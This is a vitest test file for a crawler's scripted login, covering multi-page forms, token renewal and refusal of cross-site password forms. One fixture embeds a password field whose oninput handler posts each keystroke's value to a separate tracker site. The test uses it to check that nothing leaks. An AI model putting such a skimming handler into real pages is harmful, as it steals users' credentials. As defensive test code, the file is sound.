import { readdirSync, readFileSync, statSync } from 'node:fs';
import { text } from 'node:stream/consumers';
import { expect } from 'vitest';
import { links, plain, redirect } from '../support/site.ts';
import { until } from '../support/until.ts';
import { test } from '../support/world.ts';

const PASSWORD = 'höhle & 42';
const env = { PASSWORD };
const crawlFile = (site, steps) => `seeds: ["${site.url}"]
name: s
delay: 0
noIndex: true
timeout: 60s
login:
  url: ${site.origin}/login
  success: .me
  steps: ${JSON.stringify(steps)}
`;
const fillPassword = { fill: { '[type=password]': `\${PASSWORD}` } };

function storedText(folder) {
  const paths = readdirSync(folder, { recursive: true }).map((name) => `${folder}/${name}`);
  return paths.flatMap((path) => (statSync(path).isFile() ? readFileSync(path, 'utf8') : [])).join();
}

test.concurrent('a renderer logs in over two pages for plain workers, and again when that expires', async ({
  world,
}) => {
  await world.redis();
  const tracker = await world.site({});
  const sent = [];
  let session = 0;
  const site = await world.site({
    '/robots.txt': plain('User-agent: *\nDisallow: /login'),
    '/login': `<meta charset=utf-8><div id=app></div><script>app.innerHTML = '<form action=/second>' +
      '<input id=user name=user><button>Next</button></form>'</script>`,
    '/second?user=ada': `<meta charset=utf-8><form method=post action=/session><input type=password name=password
      oninput="fetch('${tracker.url}', { method: 'POST', body: btoa(escape(this.value)) })"><input type=checkbox name=stay></form>`,
    '/session': async ({ incoming }) => {
      sent.push(Object.fromEntries(new URLSearchParams(await text(incoming))));
      return redirect('/', 302, { 'set-cookie': `sid=s${++session}; HttpOnly` });
    },
    '*': ({ path, headers, earlier }) => {
      if (path === '/b' && earlier === 0) session++;
      if (headers.cookie !== `sid=s${session}`) return redirect('/login');
      return `<p class="me">${links('/a', '/b', '/login')}`;
    },
  });
  const steps = [
    { fill: { '#user': 'ada' } },
    { press: 'button:contains(Next)' },
    { wait: '[type=password]' },
    { fill: { '[name=stay]': true, ...fillPassword.fill } },
    { press: 'Enter' },
  ];
  world.write('crawl.yaml', `${crawlFile(site, steps)}allowPrivate: [127.9.0.0/16]\n`);
  const coordinator = world.start('coordinator --config crawl.yaml --json');
  world.start('worker s');
  await until(async () => (await world.status('s').catch(() => {}))?.holdUps.join().includes('The login waits'));
  expect(site.paths()).toEqual([]);

  world.start('renderer s', { env });
  expect(JSON.parse((await coordinator.ended).stdout)).toMatchObject({ fetched: 3, failed: 0, rendered: 0 });
  expect(sent).toEqual(Array(2).fill({ password: PASSWORD, stay: 'on' }));
  expect(tracker.log).toEqual([]);
  expect((await world.pages('s --status 200')).map(({ url }) => new URL(url).pathname).sort()).toEqual([
    '/',
    '/a',
    '/b',
  ]);
});

test.concurrent('a token in localStorage reaches the rendered pages, and is renewed', async ({ world }) => {
  let token = 0;
  let logins = 0;
  const app = `<!doctype html><meta charset=utf-8><div id=app></div><script>
    const send = async () => {
      localStorage.remembered = secret.value;
      localStorage.token = await (await fetch('/token', { method: 'POST', body: secret.value })).text();
      location = '/';
    };
    if (location.pathname === '/login') app.innerHTML = '<input type=password id=secret><b onclick="send()">Go</b>';
    else fetch('/data' + location.pathname, { headers: { 'x-token': localStorage.token } }).then(async (answer) => {
      if (answer.ok) app.innerHTML = await answer.text();
      else location = '/login';
    });</script>`;
  const site = await world.site({
    '/robots.txt': plain(''),
    '/token': async ({ incoming }) => {
      logins++;
      return plain((await text(incoming)) === PASSWORD ? `token-${++token}` : '');
    },
    '*': ({ path, headers, earlier }) => {
      if (!path.startsWith('/data')) return app;
      if (path === '/data/a' && earlier === 0) token++;
      if (headers['x-token'] !== `token-${token}`) return { status: 401, body: '' };
      return `<p class="me">Members' page ${path}</p><a href="/a">on</a>`;
    },
  });
  world.write('crawl.yaml', `${crawlFile(site, [fillPassword, { press: 'b' }])}compress: none\n`);
  const status = await world.crawl('--config crawl.yaml --render auto', { env });
  expect([status.fetched, status.failed, logins]).toEqual([2, 0, 2]);
  const texts = (await world.pages('s --text')).map((page) => page.text);
  expect(texts.sort()).toEqual([expect.stringMatching(/page \/data\/\s/), expect.stringContaining('page /data/a')]);
  const stored = storedText(world.path('crawls/s'));
  expect(stored).toContain("Members' page");
  expect(stored).not.toMatch(/höhle|POST \/token|x-token: token/i);
});

test.concurrent('a form that sends the password to another site is refused', async ({ world }) => {
  const other = await world.site({});
  const site = await world.site({ '/login': `<form action="${other.url}"><input type=password name=p></form>` });
  world.write('crawl.yaml', `${crawlFile(site, [fillPassword, { press: 'Enter' }])}allowPrivate: [127.9.0.0/16]\n`);
  const { code, stderr } = await world.start(`try ${site.url} --config crawl.yaml`, { env }).ended;
  expect([code, other.log]).toEqual([1, []]);
  expect(stderr).toContain(`would send the password to another site, ${other.origin}.`);
});
